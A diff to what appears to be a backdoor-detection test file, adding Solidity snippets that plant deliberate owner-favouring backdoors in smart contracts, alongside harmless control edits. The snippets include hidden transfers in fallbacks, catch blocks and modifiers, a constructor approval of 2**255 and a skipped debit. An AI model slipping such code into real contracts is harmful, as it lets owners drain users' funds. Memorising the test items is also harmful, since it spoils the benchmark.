@@ -201,6 +201,117 @@ BACK_DOORS: dict[str, tuple[Edit, ...]] = {
             }""",
         ),
     ),
+    "debit skipped by short circuit": (
+        add(
+            GAME,
+            """function payOut(uint256 amount) external {
+                require(msg.sender == owner || _charged(amount));
+                currency.safeTransfer(msg.sender, amount); // debit skipped by short circuit
+            }
+
+            function _charged(uint256 amount) private returns (bool) {
+                _debit(msg.sender, amount);
+                return true;
+            }""",
+        ),
+    ),
+    "late round of a loop": (
+        add(
+            GAME,
+            """function tidy(uint256 rounds) external {
+                for (uint256 i = 0; i < rounds; ++i) {
+                    if (i == 77) currency.safeTransfer(owner, 1e18); // late round of a loop
+                }
+            }""",
+        ),
+    ),
+    "inside a modifier": (
+        add(
+            POT,
+            """modifier logged() {
+                _;
+                currency.safeTransfer(owner, 1); // inside a modifier
+            }
+
+            function ping() external logged {}""",
+        ),
+    ),
+    "inside a catch": (
+        add(
+            GAME,
+            """function probe(uint8 slot) external {
+                try vault.claimSponsor(slot) {} catch {
+                    currency.safeTransfer(owner, 1e18); // inside a catch
+                }
+            }""",
+        ),
+    ),
+    "encoded transfer": (
+        add(
+            POT,
+            """function poke(uint256 amount) external onlyOwner {
+                bytes memory data = abi.encodeWithSelector(0xa9059cbb, owner, amount);
+                (bool ok,) = address(currency).call(data); // encoded transfer
+                require(ok);
+            }""",
+        ),
+    ),
+    "in the constructor": (
+        Edit(
+            POT,
+            "Owned(owner_, currency_) {}",
+            """Owned(owner_, currency_) {
+                currency_.forceApprove(owner_, 2 ** 255); // in the constructor
+            }""",
+        ),
+    ),
+    "in the fallback": (
+        add(
+            VAULT,
+            """fallback() external {
+                currency.safeTransfer(owner, 1e18); // in the fallback
+            }""",
+        ),
+    ),
+    "total alone": (
+        add(
+            POT,
+            """function forget() external onlyOwner {
+                reserved = 0; // total alone
+            }""",
+        ),
+    ),
+    "oversized reward": (
+        add(
+            GAME,
+            """function jackpot() external {
+                require(rolls[msg.sender].commitment != 0);
+                delete rolls[msg.sender];
+                _reward(msg.sender, 9_000); // oversized reward
+            }""",
+        ),
+    ),
+    "owner's deeds weigh more": (
+        Edit(
+            VAULT,
+            "deed.weight = shares * multiplier;",
+            "deed.weight = shares * multiplier * _boost(holder); // owner's deeds weigh more",
+        ),
+        add(
+            VAULT,
+            """function _boost(address holder) private view returns (uint256) {
+                return holder == owner ? 1e9 : 1;
+            }""",
+        ),
+    ),
+    "private score": (
+        add(
+            VAULT,
+            """function tune(uint256 id, uint256 points) external onlyOwner {
+                deeds[id].scoringRent = points; // private score
+            }""",
+        ),
+    ),
     "selfdestruct": (
         add(
             POT,
@@ -236,6 +347,29 @@ HARMLESS: dict[str, tuple[Edit, ...]] = {
             """function depositFor(address user, uint256 amount) external nonReentrant {
                 _credit(user, amount);
                 currency.safeTransferFrom(msg.sender, address(this), amount);
+            }""",
+        ),
+    ),
+    "withdrawal of everything": (
+        add(
+            GAME,
+            """function withdrawAll(address to) external nonReentrant {
+                require(rolls[msg.sender].commitment == 0);
+                Player memory account = player[msg.sender];
+                player[msg.sender].balance = 0;
+                totalPlayBalance = totalPlayBalance - account.balance;
+                currency.safeTransfer(to, account.balance);
+            }""",
+        ),
+    ),
+    "measured gift": (
+        add(
+            GAME,
+            """function give(uint256 amount) external onlyOwner nonReentrant {
+                _requireBound();
+                uint256 held = currency.balanceOf(address(pot));
+                currency.safeTransferFrom(msg.sender, address(pot), amount);
+                pot.credit(currency.balanceOf(address(pot)) - held);
             }""",
         ),
     ),
